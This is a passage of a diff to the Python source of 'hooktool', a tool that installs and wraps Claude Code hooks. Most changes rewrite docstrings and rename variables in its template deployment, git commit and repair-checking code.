-    """Tell the wrapper what it has no time to read: frontmatter, and which hooks are skipped."""
+    """Update these projects' entries in two indexes, which save the wrapper from slow lookups.
+
+    frontmatter.json  {tag: {hook id: scopes}}, for wrapped frontmatter hooks; see `index_hook`
+    skipped.json      {tag: {hook id: true}}, for the hooks given to --skip
+
+    The tag of the user scope is "".
+    """
     tags = {project.tag or "" for project in projects}
-    same_tag = unique([*projects, *(each for each in state.projects if each.tag in tags)])
+    same_tag = unique([*projects, *(other for other in state.projects if other.tag in tags)])
     frontmatter = index_without_tags("frontmatter.json", tags)
     skipped = index_without_tags("skipped.json", tags)
     for hook in inventory.hooks(*same_tag):
@@ -16060,30 +17530,37 @@ def index_without_tags(name: str, tags: set[str]) -> Json:
 
 
 def index_hook(hook: Hook, scopes: Json) -> None:
-    """Add a hook to its part of frontmatter.json, which maps scope -> event -> handler's fields."""
+    """Add a hook to `scopes`, the entry for its id in frontmatter.json.
+
+    The shape is {scope: {"is_command": bool, event: {handler field: value}}}.
+    """
     entry = scopes.setdefault(hook.scope, {"is_command": hook.source.kind.is_anonymous})
     fields = hook.handler.keys() & ("async", "asyncRewake", "onFailure")
     entry[index_key(hook.event)] = {key: hook.handler[key] for key in fields}
 
 
 def note_wrapped(state: InstallState, inventory: Inventory, project: Project) -> None:
-    """Note since when each hook has been wrapped and, if any is, which were left bare."""
+    """Record in the install state when each of a project's hooks was first wrapped.
+
+    If the project has any wrapped hook, also record which hooks were left bare, so that doctor
+    can tell those from hooks added after `install`.
+    """
     now = time.time()
     wrapped: dict[str, Json] = defaultdict(dict)  # by file
-    left = {}
+    left_bare = {}
     for hook in inventory.hooks(project):
         if not hook.is_editable:
             continue
         if not hook.form.is_wrapped:
-            left[hook.stored_key] = True
+            left_bare[hook.stored_key] = True
         elif not inventory.why_off(hook):
             wrap_note = state.wrap_note(hook) or WrapNote(now, hook.event, hook.plain_name)
             wrapped[str(hook.path)][hook.stored_key] = list(wrap_note)
-    state.notes_to_change(project).update(wrapped=dict(wrapped), left=left if wrapped else {})
+    state.notes_to_change(project).update(wrapped=dict(wrapped), left=left_bare if wrapped else {})
 
 
 def drop_stale_notes(state: InstallState, hooks: list[Hook], project: Project) -> None:
-    """Forget the notes about hooks that we added and that the project no longer has."""
+    """Remove the install state's notes on hooks that we added and that are no longer in `hooks`."""
     deployed = state.notes_to_change(project, "deployed")
     for key in deployed.keys() - {hook.stored_key for hook in hooks}:
         del deployed[key]
@@ -16101,17 +17578,19 @@ class TemplateScript(NamedTuple):
 
 
 class Drift(enum.Enum):
-    """How a project's file stands to the template's. The value is what `install` does about it."""
+    """How a project's file differs from the template's. The value is what `install` reports."""
 
-    MISSING = "added"
-    DIFFERS = "updated"
-    EDITED = "kept"
+    MISSING = "added"  # the project lacks the file
+    DIFFERS = "updated"  # the file is out of date
+    EDITED = "kept"  # the file was edited in the project; only --force overwrites it
 
 
 def template_scripts(folder: Path) -> dict[str, TemplateScript]:
+    """Read a template's scripts, keyed by relative path, such as "hooks/guard.py"."""
     scripts = {}
     for path in sorted(folder.glob("hooks/**/*")):
         name = str(path.relative_to(folder))
+        # hooks/hooktool.py is the pinned copy, which `pin_copy` manages.
         if path.is_file() and "__pycache__" not in path.parts and name != "hooks/hooktool.py":
             data = read_file(str(path), MAX_KEPT) or b""
             scripts[name] = TemplateScript(data, path.stat().st_mode & 0o777)
@@ -16119,9 +17598,10 @@ def template_scripts(folder: Path) -> dict[str, TemplateScript]:
 
 
 def needs_a_project(hook: Hook) -> bool:
-    """Whether a hook looks for its files in the project, so that it cannot serve as the user's."""
+    """Whether a hook looks for its files in the project, and so cannot work in user scope."""
     if re.search(r"""PROJECT_DIR[}"']*/""", hook.form.shell_text):  # "$CLAUDE_PROJECT_DIR"/...
         return True
+    # A script whose path cannot be resolved without a project needs one too.
     return any(not script.path for script in command_line(hook, USER_SCOPE).scripts)
 
 
@@ -16130,6 +17610,7 @@ def entry_digest(entry: Any) -> str:
 
 
 def entries_named_like(entry: Any, others: list[Json]) -> list[Json]:
+    """Return the rules or probes in `others` with the same name as `entry`, if it has a name."""
     name = dig(entry, "name")
     return [other for other in others if name and other.get("name") == name]
 
@@ -16153,36 +17634,36 @@ class Template:
             if flaw.code != "unknown-event":
                 line = source.document.line(flaw.keys)
                 raise ExpectedError(f"{tilde_path(file.path)}:{line}: {flaw.cause}")
-        self.hooks = [hook for hook in source.hooks if not hook.role]
+        self.hooks = [hook for hook in source.hooks if not hook.role]  # without hooktool's own
         self.is_for_projects = any(map(needs_a_project, self.hooks))
         self.scripts = template_scripts(self.folder)
 
     def texts_in(self, project: Project) -> dict[str, str]:
-        """Return the scripts' texts, by the paths that they will have in a project."""
+        """Map the path that each script will have in a project to the script's text."""
         texts = {}
         for name, script in self.scripts.items():
             texts[f"{project.folder}/{name}"] = script.data.decode(errors="replace")
         return texts
 
     def purpose(self, hook: Hook, project: Project) -> object:
-        """Return a key that a project's hook shares with the template's hook that replaces it.
+        """Return a key that is equal for a project's hook and the template hook that replaces it.
 
-        Two hooks that run the same scripts of the template on one event share it, however they
-        spell the paths: ("PreToolUse", "hooks/guard.py").
+        For a hook that only runs template scripts, the key is the event and the scripts, however
+        their paths are written: ("PreToolUse", "hooks/guard.py"). Otherwise it is the HookId.
         """
         if names := self.scripts_run_by(command_line(hook, project)):
             return (hook.event, *names)
         return hook.identity
 
     def scripts_run_by(self, line: CommandLine) -> list[str]:
-        """List the template's scripts that a command runs, provided that it does nothing else."""
+        """List the template scripts that a command runs, or [] if it also runs anything else."""
         if any(step.name not in BUILTINS and not step.script for step in line.steps):
             return []
         names = []
         for script in line.scripts:
             path = script.path or f"/{script.word.value}"
             if line.project.root and path.startswith(f"{getenv('HOME')}/.claude/"):
-                return []  # the user's script, and not the project's
+                return []  # it runs a script from ~/.claude, not the project's copy
             # Only what follows .claude counts. The rest may be unknown, or another clone's path.
             names.append(path.rpartition("/.claude/")[2])
         if self.scripts.keys() >= set(names):
@@ -16190,23 +17671,27 @@ class Template:
         return []
 
     def deploy(self, plan: Plan, project: Project, force: bool) -> dict[str, Drift]:
-        """Plan the scripts, and then their registrations. Return each file that has drifted."""
+        """Plan to copy the template into a project. Return the Drift of each file that differs."""
         drift = {name: self.deploy_script(plan, project, name, force) for name in self.scripts}
         drift["hooktool.json"] = self.merge_config(plan, project, force)
         drift["settings.json"] = self.register(plan, project, force)
         return {name: state for name, state in drift.items() if state}
 
     def register(self, plan: Plan, project: Project, force: bool) -> Drift | None:
-        """Register the template's hooks in place of those that they replace."""
+        """Plan to register the template's hooks, replacing the project's versions of them.
+
+        Return Drift.DIFFERS if that changes the settings, and otherwise None.
+        """
         have = self.replaced(plan, project)
-        closed = set()  # only --force makes a guard fail open again
+        # Keep `onFailure: block` where the project has set it. Only --force drops it.
+        fail_closed = set()
         for hook in have:
             if hook.handler.get("onFailure") == "block" and not force:
-                closed.add(self.purpose(hook, project))
+                fail_closed.add(self.purpose(hook, project))
         want = []
         for hook in self.hooks:
             registration = hook.registration
-            if self.purpose(hook, project) in closed:
+            if self.purpose(hook, project) in fail_closed:
                 registration.handler.setdefault("onFailure", "block")
             want.append(registration)
             plan.state.notes_to_change(project, "deployed")[hook.stored_key] = str(self.folder)
@@ -16215,28 +17700,31 @@ class Template:
         return None
 
     def merge_config(self, plan: Plan, project: Project, force: bool) -> Drift | None:
-        """Bring in its rules and its probes. The project's own stay, as do those edited there."""
+        """Plan to merge the template's rules and probes into a project's hooktool.json.
+
+        Entries that the project added or edited are kept. Return the file's Drift, or None.
+        """
         before = plan.document(project.config_path)
-        edited_there = []
+        conflicts = []
         for key in self.entries:
-            edited_there += self.merge(plan, project, key, force)
-        if edited_there:
+            conflicts += self.merge(plan, project, key, force)
+        if conflicts:
             return Drift.EDITED
         if plan.document(project.config_path) is before:
             return None
         return Drift.DIFFERS if before.raw else Drift.MISSING
 
     def merge(self, plan: Plan, project: Project, key: str, force: bool) -> list[Json]:
-        """Merge the template's rules, or its probes, into a project's hooktool.json.
+        """Merge one list, `key` = "rules" or "probes", into a project's hooktool.json.
 
-        An entry that an earlier template put there is replaced. Return the template's entries that
-        were left out, because the project has its own of the same name.
+        Entries from an earlier version of this template are replaced. Return the template entries
+        that were left out because the project has a different entry of the same name.
         """
-        origins = plan.state.notes_to_change(project, "entries", key)
+        origins = plan.state.notes_to_change(project, "entries", key)  # digest -> template folder
         wanted = self.entries[key]
         have = plan.config(project).data.get(key, [])
         left_out = []
-        for index, entry in reversed(list(enumerate(have))):
+        for index, entry in reversed(list(enumerate(have))):  # a removal shifts later indexes
             if entry in wanted:
                 continue
             same_name = entries_named_like(entry, wanted)
@@ -16253,8 +17741,8 @@ class Template:
         return left_out
 
     def replaced(self, plan: Plan, project: Project) -> list[Hook]:
-        """List the hooks that came from this template, or that one of its own stands for."""
-        origins = plan.state.notes(project, "deployed")
+        """List the project's hooks that came from this template or share a `purpose` with one."""
+        origins = plan.state.notes(project, "deployed")  # hook's key -> template folder
         purposes = {self.purpose(hook, project) for hook in self.hooks}
         replaced = []
         for hook in plan.settings_hooks(project):
@@ -16264,10 +17752,10 @@ class Template:
         return replaced
 
     def deploy_script(self, plan: Plan, project: Project, name: str, force: bool) -> Drift | None:
-        """Plan to copy one script into a project.
+        """Plan to copy one script into a project. Return its Drift, or None if it is up to date.
 
-        If the project has a version that no template put there, somebody has edited it. Only
-        `force` overwrites that.
+        If the project's copy matches no version that was ever deployed, somebody has edited it,
+        and only `force` overwrites it.
         """
         script = self.scripts[name]
         path = project.folder / name
@@ -16285,7 +17773,10 @@ class Template:
 
 
 def is_plain_file(path: Path, force: bool) -> bool:
-    """Whether a regular file is there. Raise for anything else, unless `force` may replace it."""
+    """Return True for a regular file, and False for a missing file.
+
+    Raise for a folder. Raise for a symlink or special file too, unless `force` allows replacing it.
+    """
     status = status_of(path, follow_symlinks=False)
     if not status:
         return False
@@ -16303,7 +17794,7 @@ def is_plain_file(path: Path, force: bool) -> bool:
 # `install --commit` repeats our edits on git's own copy of each file, so that the user's
 # uncommitted edits stay out of the commit.
 
-GIT_OPERATIONS = {  # each by the mark that it leaves in .git
+GIT_OPERATIONS = {  # a file in .git -> the unfinished operation that it indicates
     "MERGE_HEAD": "merge",
     "rebase-merge": "rebase",
     "rebase-apply": "rebase or am",
@@ -16319,10 +17810,10 @@ class Repository:
     """The git repository that holds a project."""
 
     def __init__(self, root: Path, folder: Path) -> None:
-        self.root = root  # the project's
-        self.folder = folder  # git's own
-        self.run = partial(run_git, root)
-        self.query = partial(ask_git, root)
+        self.root = root  # the project's root
+        self.folder = folder  # the .git directory
+        self.run = partial(run_git, root)  # returns bytes, and raises if git fails
+        self.query = partial(ask_git, root)  # returns text, or None if git fails
 
     @classmethod
     def of(cls, project: Project) -> Repository | None:
@@ -16335,9 +17826,9 @@ class Repository:
         raise ExpectedError(f"{tilde_path(self.root)}: {cause}. Nothing was changed there.")
 
     def require_stable_branch(self) -> None:
-        """Refuse during a merge or the like, or on no branch, where a change is soon undone."""
-        for mark, operation in GIT_OPERATIONS.items():
-            if (self.folder / mark).exists():
+        """Raise during a merge, rebase or the like, or on a detached HEAD, where edits get lost."""
+        for marker_file, operation in GIT_OPERATIONS.items():
+            if (self.folder / marker_file).exists():
                 self.refuse(f"a git {operation} is under way; finish it first")
         if self.run("ls-files", "--unmerged", "--", ":/"):
             self.refuse("git has conflicts there; resolve them first")
@@ -16346,7 +17837,7 @@ class Repository:
         self.require_checked_out()
 
     def require_checked_out(self) -> None:
-        """Refuse if a sparse checkout hides the settings, since new ones would replace them."""
+        """Raise if a sparse checkout hides .claude, as new files would replace the hidden ones."""
         if self.query("config", "--bool", "core.sparseCheckout") != "true":
             return
         lines = decode_path(read_or_empty(self.folder / "info/sparse-checkout")).splitlines()
@@ -16366,7 +17857,7 @@ class Repository:
         return committed is not None and committed.split() == present.split()
 
     def read_listed(self, entries: dict[Path, GitEntry], path: Path) -> bytes | None:
-        """Read a file as git has it in these entries."""
+        """Return a file's content from `entries`, a listing of HEAD or the index, or None."""
         if path in entries:
             return self.run("cat-file", "blob", entries[path].blob)
         # Untracked private settings and rules are read from disk, as the plan depends on them.
@@ -16376,15 +17867,16 @@ class Repository:
         return None
 
     def may_add(self, path: Path, write: Write) -> bool:
-        """Whether a file that git lacks may be committed. It must be all ours."""
+        """Whether an untracked file may be committed: all its content must come from hooktool."""
         if real_path(str(path)) != str(path) or path.name in PRIVATE_FILES:
             return False
         return write.data == read_bytes(path) and not git_ignores(self.root, path)
 
     def replayed(self, listed: dict[Path, GitEntry], replan: Replanner) -> bytes:
-        """Make our changes again, to the files as git lists them, so nobody else's come along.
+        """Redo our changes on git's versions of the files, leaving out the user's other edits.
 
-        Returns input for `git update-index --index-info`.
+        `listed` is a listing of HEAD or of the index. `replan` takes a function that reads files,
+        and returns a Plan. The result is input for `git update-index --index-info`.
         """
         entries = {path: entry for path, entry in listed.items() if stat.S_ISREG(entry.mode)}
         lines = []
@@ -16409,7 +17901,7 @@ class Repository:
         return b"%s %s\t%s\0" % (git_mode, blob.strip(), os.fsencode(git_name(self.root, path)))
 
     def signing_options(self) -> list[str]:
-        """Sign as the user does, but never with a program that the repository names."""
+        """Return ["-S"] if the user signs commits. Raise if the repository chooses the signer."""
         if self.query("config", "--bool", "commit.gpgsign") != "true":
             return []
         for name, scope in git_settings(self.root).items():
@@ -16419,7 +17911,7 @@ class Repository:
         return ["-S"]
 
     def tree_with(self, head: str, changes: bytes) -> str:
-        """Make a tree of HEAD with these changes, through a temporary index."""
+        """Return the id of a new tree: `head` ("" before the first commit) plus these changes."""
         index = self.folder / f"hooktool-index-{os.getpid()}"
         try:
             self.run("read-tree", head or "--empty", index=index)
@@ -16429,9 +17921,9 @@ class Repository:
             index.unlink(missing_ok=True)
 
     def commit(self, replan: Replanner) -> str | None:
-        """Commit through an index of our own, without git's hooks, which may stage other files.
+        """Commit only our changes. Return the commit id, or None if there is nothing to commit.
 
-        Returns the commit, or None if no file that git tracks has changed.
+        This uses a temporary index and skips git's hooks, which might stage other files.
         """
         self.require_stable_branch()
         listing = self.run("ls-files", "-v", ".claude").splitlines()
@@ -16448,14 +17940,15 @@ class Repository:
         # The user's index needs our changes too, or it would show them as undone.
         staged = self.replayed(git_entries(self.root, "ls-files", "--stage", ".claude"), replan)
         options += [*self.signing_options(), "-m", "Install hooktool's hooks"]
-        new = self.run("commit-tree", *options, self.tree_with(head, changes)).decode().strip()
+        commit = self.run("commit-tree", *options, self.tree_with(head, changes)).decode().strip()
         self.run("update-index", "-z", "--index-info", feed=staged)
-        self.run("update-ref", "-m", "hooktool install", "HEAD", new, head)
-        return new
+        # Fails if HEAD has moved.
+        self.run("update-ref", "-m", "hooktool install", "HEAD", commit, head)
+        return commit
 
 
 def is_checked_out(globs: list[Glob], path: str) -> bool:
-    """Whether a sparse checkout has a path. Unlike in .gitignore, the deepest match decides."""
+    """Whether a sparse checkout includes a path. Unlike in .gitignore, the deepest match wins."""
     names = path.split("/")
     for depth in range(len(names), 0, -1):
         if glob := last_matching_glob(globs, names[:depth], is_folder=depth < len(names)):
@@ -16468,7 +17961,7 @@ def is_checked_out(globs: list[Glob], path: str) -> bool:
 
 @dataclass
 class Request:
-    """What `install` or `uninstall` was asked for. They are one job in two directions."""
+    """The options of one `install` or `uninstall` command. Both commands share the same code."""
 
     projects: list[Project]
     installing: bool
@@ -16483,7 +17976,10 @@ class Request:
 
 
 def rules_matcher(rules: list[Json]) -> str:
-    """Return the narrowest plain matcher that brings every rule its calls."""
+    """Return a matcher covering the tools of all the rules, such as "Bash|Edit".
+
+    Return "*" if any rule's tools are not a plain list of names.
+    """
     names = []
     for rule in rules:
         if not (tools := exact_names(rule_tools(rule))):
@@ -16493,14 +17989,15 @@ def rules_matcher(rules: list[Json]) -> str:
 
 
 def our_registration(event: str, matcher: str, command: str, **fields: object) -> Registration:
+    """Return the registration for one of hooktool's own hooks, with its command already wrapped."""
     text = WRAPPED.with_command(command).text
     return Registration(event, matcher, {"type": "command", "command": text, **fields})
 
 
 def pin_copy(plan: Plan, project: Project, root: Path, force: bool) -> None:
-    """Give a project with rules its own hooktool.py.
+    """Plan to copy hooktool.py into a project that has rules, so that teammates can apply them.
 
-    Refuse if git would give teammates the settings without that copy, or without the rules.
+    Raise if git would share the settings but ignore that copy or the rules.
     """
     for name in (PROJECT_COPY, ".claude/hooktool.json"):
         if git_ignores(root, name) and not git_ignores(root, ".claude/settings.json"):
@@ -16519,13 +18016,16 @@ def pin_copy(plan: Plan, project: Project, root: Path, force: bool) -> None:
 
 def unpin_copy(plan: Plan, project: Project) -> None:
     """Remove a project's hooktool.py, unless it is some other program of that name."""
+    # Recognise hooktool's source by one of its function definitions.
     is_ours = b"\ndef check_command(" in (plan.current_bytes(project.pinned_copy) or b"")
     if project.root and is_ours:
         plan.put(project.pinned_copy, Write(project, None))
 
 
 def deploy_template(plan: Plan, project: Project, template: Template, force: bool) -> None:
-    if template.is_for_projects and not project.root:
+    """Plan to copy a template into a project, and add a message for each file that differs."""
+    is_user_scope = not project.root
+    if template.is_for_projects and is_user_scope:
         cause = "its hooks look for their scripts in the project"
         plan.messages[project].append(f"left the template out: {cause}")
         return
@@ -16537,6 +18037,7 @@ def deploy_template(plan: Plan, project: Project, template: Template, force: boo
 
 
 def our_hooks(plan: Plan, project: Project) -> list[Hook]:
+    """List hooktool's own hooks (the rules hook and the watch hook) in the planned settings."""
     return [hook for hook in plan.settings_hooks(project) if hook.role]
 
 
@@ -16545,7 +18046,7 @@ def add_our_hooks(plan: Plan, project: Project, request: Request) -> None:
     have = our_hooks(plan, project)
     roles = {hook.role for hook in have}
     rules = rules_in(plan.config(project))
-    want = {}
+    want = {}  # description, for the message -> registration
     if rules:
         matcher, command = rules_matcher(rules), check_command(project.scope)
         registration = our_registration("PreToolUse", matcher, command, onFailure="block")
@@ -16573,10 +18074,11 @@ def remove_our_hooks(plan: Plan, project: Project) -> None:
 
 
 def plan_registrations(plan: Plan, project: Project, request: Request) -> None:
-    """Bring the template's hooks and our own in or out."""
-    plan.settings_hooks(project)  # refuses a file that cannot be read
+    """Plan to add the template's hooks and hooktool's own, or on uninstall to remove our own."""
+    plan.settings_hooks(project)  # raises if a settings file cannot be read
+    # The project's settings.json is only a link to the user's.
     if project.shares_user_folder and not project.stands_for_user:
-        project.destination(project.settings_path)  # refuses, naming where the link leads
+        project.destination(project.settings_path)  # raises, naming the target of the link
     if not project.can_have_rules:
         return
     if not request.installing:
@@ -16592,21 +18094,24 @@ def plan_registrations(plan: Plan, project: Project, request: Request) -> None:
 
 
 class Rewrap(NamedTuple):
+    """A planned change to a hook's prefix: wrapping it, unwrapping it or updating the prefix."""
+
     hook: Hook
-    form: Form  # its new form
+    form: Form  # the hook's new form
 
 
 class RegistrationKey(NamedTuple):
-    """A registration, in any version of its file."""
+    """Identifies a registration by content, not position, so it holds in git's copy of a file."""
 
     path: Path
-    key: str
+    key: str  # `Hook.stored_key`
 
 
 def rewrap(plan: Plan, source: Source, wanted: Mapping[RegistrationKey, Form]) -> list[Rewrap]:
-    """Plan to wrap or unwrap the hooks in one file, and list those that change.
+    """Plan to wrap or unwrap the hooks in one file, and return the changes.
 
-    `wanted` gives each hook an example, such as WRAPPED or BARE, whose prefix it is to have.
+    `wanted` maps a hook to a Form, such as WRAPPED or BARE, whose prefix the hook should get.
+    A hook that is not in `wanted` is left unchanged.
     """
     changes = []
     for hook in source.hooks:
@@ -16627,13 +18132,14 @@ class InstallPlan(Plan):
     def __init__(self, request: Request, state: InstallState, failures: dict[Project, str]) -> None:
         super().__init__(state, failures)
         self.request = request
-        self.wanted: dict[RegistrationKey, Form] = {}
+        self.wanted: dict[RegistrationKey, Form] = {}  # the prefix that each hook should get
         self.rewraps: list[Rewrap] = []
-        cached_destination.cache_clear()  # a plan is made again when files have changed
+        cached_destination.cache_clear()  # files may have changed since an earlier plan
         for project in self.without_failed(request.projects):
             with self.catching_failure_of(project):
                 self.plan_project(project)
-        self.named = dict.fromkeys(self.without_failed(request.projects))  # a set that keeps order
+        # The requested projects that have not failed, as an ordered set. No others are edited.
+        self.named = dict.fromkeys(self.without_failed(request.projects))
         self.inventory = Inventory(with_neighbours(request.projects, self.state), self.document)
         for family in self.inventory.families(self.inventory.hooks(*self.named)):
             self.choose_wrapping(family)
@@ -16642,7 +18148,7 @@ class InstallPlan(Plan):
                 self.rewrap_project(project)
 
     def plan_project(self, project: Project) -> None:
-        """Plan a project's registrations, unless its repository is in no state for that."""
+        """Plan a project's registrations. Raise if the state of its git checkout forbids that."""
         needs_a_branch = self.request.template or self.request.commit
         if needs_a_branch and (repository := Repository.of(project)):
             repository.require_stable_branch()
@@ -16660,9 +18166,10 @@ class InstallPlan(Plan):
                 self.messages[project].append(f"left {file.path.name}: {file.flaws[0].cause}")
 
     def choose_wrapping(self, family: list[Hook]) -> None:
-        """Decide whether the copies of a hook are to be wrapped or bare, and note it in `wanted`.
+        """Decide whether a hook and its twins should be wrapped or bare; record that in `wanted`.
 
-        All are changed alike, or none is, because two spellings would run twice.
+        Either all twins change or none does. Claude Code merges only identical commands, so a
+        wrapped twin and a bare twin would both run.
         """
         reason = self.reason_to_leave(family)
         example = WRAPPED if self.request.installing and not reason else BARE
@@ -16678,15 +18185,17 @@ class InstallPlan(Plan):
                 self.leave(hook, reason)
 
     def leave_family(self, family: list[Hook], obstacles: dict[Hook, str], stuck: Hook) -> None:
-        """Leave every copy of a hook as it is, because one of them cannot be changed."""
-        as_one = f"the client runs it as one with its copy in {tilde_path(stuck.path)}"
+        """Leave all twins unchanged because `stuck` cannot be changed, and tell the user why."""
+        merged_with_twin = f"the client runs it as one with its copy in {tilde_path(stuck.path)}"
         for hook, obstacle in obstacles.items():
-            self.leave(hook, obstacle or f"{as_one} ({obstacles[stuck]})")
-        if stuck.project in self.failures:  # the others may have been written before it failed
+            self.leave(hook, obstacle or f"{merged_with_twin} ({obstacles[stuck]})")
+        # An earlier round may have rewritten some twins before this project failed. Revert them.
+        if stuck.project in self.failures:
             for hook in family:
                 self.wanted[RegistrationKey(hook.path, hook.stored_key)] = stuck.form
 
     def leave(self, hook: Hook, reason: str) -> None:
+        """Add a message that explains why a hook is not being wrapped or unwrapped."""
         self.messages[hook.project].append(f"left {hook.name} ({hook.event}): {reason}")
 
     def note_skips(self, hook: Hook) -> None:
@@ -16700,7 +18209,10 @@ class InstallPlan(Plan):
                 self.state.notes_to_change(hook.project, "skipped")[name] = True
 
     def reason_to_leave(self, family: list[Hook]) -> str | None:
-        """Say why a hook that could be wrapped is to stay bare, if it is."""
+        """Return why a hook and its twins should stay bare on install, or None to wrap them.
+
+        This also records --skip and --unskip for these hooks in the install state.
+        """
         if not self.request.installing or family[0].is_ours:
             return None
         for hook in family:
@@ -16714,7 +18226,7 @@ class InstallPlan(Plan):
         return None
 
     def why_it_would_see_us(self, hook: Hook) -> str | None:
-        """Say how a hook could notice the wrapper, with its scripts as this plan leaves them."""
+        """Return how a hook could detect the wrapper, or None. Planned scripts are included."""
         if hook.project not in self.named or hook.why_unwrappable():
             return None
         if template := self.request.template:
@@ -16724,7 +18236,10 @@ class InstallPlan(Plan):
         return code_of(hook).why_it_sees_us
 
     def obstacle(self, hook: Hook, example: Form) -> str:
-        """Say why a hook cannot be wrapped, or unwrapped, as the example is."""
+        """Return why a hook cannot be given the prefix of `example`, or "" if it can.
+
+        A JSON settings file that cannot be written is also added to `errors`.
+        """
         if hook.is_editable and hook.project not in self.named:
             return self.why_not_named(hook.project)
         if (example.is_wrapped or not hook.is_editable) and (reason := hook.why_unwrappable()):
@@ -16735,6 +18250,7 @@ class InstallPlan(Plan):
         return reason or ""
 
     def why_not_named(self, project: Project) -> str:
+        """Explain why a project is not in `named`: it failed, or the user did not ask for it."""
         if project in self.failures:
             return "which could not be changed"
         return f"not named: add {shlex.quote(str(project.root or '--user'))}"
@@ -16749,7 +18265,7 @@ class InstallPlan(Plan):
 
 
 class Installation:
-    """What came of a request."""
+    """The outcome of a Request, with the messages, errors and changes of all its rounds merged."""
 
     def __init__(self, request: Request, rounds: list[Round]) -> None:
         self.request = request
@@ -16758,13 +18274,14 @@ class Installation:
         self.inventory = Inventory(self.projects, self.plan.document)
         self.messages: dict[Project, list[str]] = defaultdict(list)
         self.errors = list(self.plan.failures.values())
-        self.rewraps: dict[tuple[Path, Keys], Rewrap] = {}  # from the first form to the last
+        # The net change to each hook over all rounds, keyed by its file and position.
+        self.rewraps: dict[tuple[Path, Keys], Rewrap] = {}
         for plan, done in rounds:
             self.add_round(plan, set(done))
         self.errors += self.unknown_names()
 
     def add_round(self, plan: InstallPlan, done: set[Path]) -> None:
-        """Add what one attempt did. There are several if a plan had to be made again."""
+        """Merge in one round. `done` holds the paths that the round actually wrote."""
         self.errors += plan.errors
         for project, messages in plan.messages.items():
             self.messages[project] += messages
@@ -16775,6 +18292,7 @@ class Installation:
                 self.rewraps[place] = Rewrap(earliest.hook, change.form)
 
     def unknown_names(self) -> Iterator[str]:
+        """Yield an error for each --skip or --unskip argument that matches no hook."""
         for flag, names in (("--skip", self.request.skip), ("--unskip", self.request.unskip)):
             for name in names:
                 hooks = self.inventory.hooks(*self.projects)
@@ -16836,27 +18354,28 @@ def run_request(request: Request) -> Installation:
         if request.installing and request.projects:
             install_runtime(state, request.force)
             state.projects += request.projects
-        done = Installation(request, plan_and_apply(make_plan, state, dry_run=False))
-        update_state(done)
+        installation = Installation(request, plan_and_apply(make_plan, state, dry_run=False))
+        update_state(installation)
         if request.commit:
-            for project in done.projects:
+            for project in installation.projects:
                 try:
-                    done.messages[project] += commit_changes(done.plan, project)
+                    installation.messages[project] += commit_changes(installation.plan, project)
                 except ExpectedError as error:
-                    done.errors.append(f"{project}: not committed: {error}")
-    return done
+                    installation.errors.append(f"{project}: not committed: {error}")
+    return installation
 
 
 # --- Checking repairs ---
-# By reading alone: a repair that cannot be shown to be safe and whole is not made.
+# `doctor --fix` checks each repair by reading the hook's code, without running the hook. A repair
+# that cannot be shown to be safe and complete is not made.
 
-# Options of interpreters and runners that are known not to change the folder.
+# Options of interpreters and runners that are known not to change the working directory.
 OPTION_THAT_KEEPS_FOLDER = re.compile(
     r"-[BEIOSbeiqsuvx]+|--(quiet|script|frozen|locked|no-project|no-sync|no-warnings|with)"
 )
 CHANGES_FOLDER = re.compile(r"\b(cd|pushd|popd|chdir)\b")
 ASKS_FOR_FOLDER = re.compile(r"\b(os\.getcwd|Path\.cwd|process\.cwd)\(\)")
-# As in open("rules.txt"). The group is the path.
+# A Python or JavaScript call with a relative path, as in open("rules.txt"). Group 1 is the path.
 OPENS_RELATIVE = re.compile(r"""\b(?:open|Path|readFileSync|existsSync)\(\s*["']([\w.][^"'\n]*)""")
 # An argparse argument that is marked as required, or is positional and has no `nargs`.
 NEEDS_ARGUMENT = re.compile(r"""add_argument\((.*required=True|["']\w(?!.*nargs))""")
@@ -16864,7 +18383,10 @@ OTHER_USE = "a variable that holds its script's path is also used in another way
 
 
 def changed_meaning(before: CommandLine, after: CommandLine) -> str | None:
-    """Say why a repaired command might not do what the old one does from the project's root."""
+    """Return why a repaired command might behave differently from the original, or None.
+
+    The comparison assumes that the original command is run from the project root.
+    """
     if len(before.words) != len(after.words):
         return "the repair would change its words"
     for old, new in zip(before.words, after.words):
@@ -16890,7 +18412,7 @@ def names_same_file(old: Word, new: Word, line: CommandLine) -> bool:
 
 
 def is_private_variable(assignment: Word, line: CommandLine) -> bool:
-    """Whether a variable is read only as $NAME or ${NAME}, and no other program inherits it."""
+    """Whether an assigned variable is read only as $NAME or ${NAME}, and is not exported."""
     if "export" in line.text:
         return False
     if any(assignment in step.lead_in for step in line.steps):  # as in `NAME=value program`
@@ -16898,14 +18420,14 @@ def is_private_variable(assignment: Word, line: CommandLine) -> bool:
     name = assignment.assigns
     plain_uses = sum(use.name == name for use in uses_in(line.words))
     mentions = len(re.findall(rf"\b{name}\b", line.text))
-    return mentions == plain_uses + 1  # the one more is the assignment
+    return mentions == plain_uses + 1  # the extra mention is the assignment itself
 
 
 def folder_risk(line: CommandLine, script: Script) -> str | None:
-    """Say why a relative script may not be the one at the root."""
+    """Return why a script's relative path may not start from the project root, or None."""
     for word in (*script.step.lead_in, *script.step.args):
-        is_option = word.start < script.word.start and word.value.startswith("-")
-        if is_option and not OPTION_THAT_KEEPS_FOLDER.fullmatch(word.value):
+        is_option_before_script = word.start < script.word.start and word.value.startswith("-")
+        if is_option_before_script and not OPTION_THAT_KEEPS_FOLDER.fullmatch(word.value):
             return f"an option before {script} may change the folder"
     if any(may_change_folder(step, line) for step in line.steps_before(script)):
         return f"a step before {script} may change the folder"
@@ -16913,18 +18435,23 @@ def folder_risk(line: CommandLine, script: Script) -> str | None:
 
 
 def may_change_folder(step: ShellCommand, line: CommandLine) -> bool:
+    """Whether a step may change the working directory. True if its code cannot be read."""
     if step.is_sourcing:
-        text = "".join(script.text for script in line.scripts if script.step is step)
-        return not text or bool(CHANGES_FOLDER.search(text))
+        sourced_text = "".join(script.text for script in line.scripts if script.step is step)
+        return not sourced_text or bool(CHANGES_FOLDER.search(sourced_text))
     return step.name == "eval" or bool(CHANGES_FOLDER.search(step.text))
 
 
 def own_path_risk(script: Script) -> str | None:
-    """Say why a script that works under a relative path may not under its full one."""
+    """Return why starting a shell script by its absolute path may break the script, or None.
+
+    A repair makes $0 absolute. That breaks "$PWD/$0", and also an unquoted $0 if the project root
+    contains a space.
+    """
     if not script.is_posix_shell:
         return None
-    holders = "|".join(own_path_holders(script.text))
-    own_path = rf"\$\{{?({holders})\b|\$\(dirname"  # such as $0, ${BASH_SOURCE or $(dirname
+    variable_names = "|".join(own_path_holders(script.text))
